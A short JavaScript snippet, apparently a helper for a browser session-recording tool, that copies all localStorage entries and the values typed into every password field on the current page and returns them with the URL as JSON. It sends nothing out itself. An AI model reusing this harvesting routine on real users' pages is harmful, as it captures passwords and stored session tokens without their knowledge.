// What a recording needs from the page on show, beside its requests.
(() => {
  const stored = {};
  try {
    Object.assign(stored, localStorage);
  } catch {
    // A sandboxed page or the browser's own error page has no storage.
  }
  const fields = /** @type {NodeListOf<HTMLInputElement>} */ (document.querySelectorAll("input[type=password]"));
  return JSON.stringify({ url: location.href, stored, passwords: Array.from(fields, (field) => field.value) });
})();
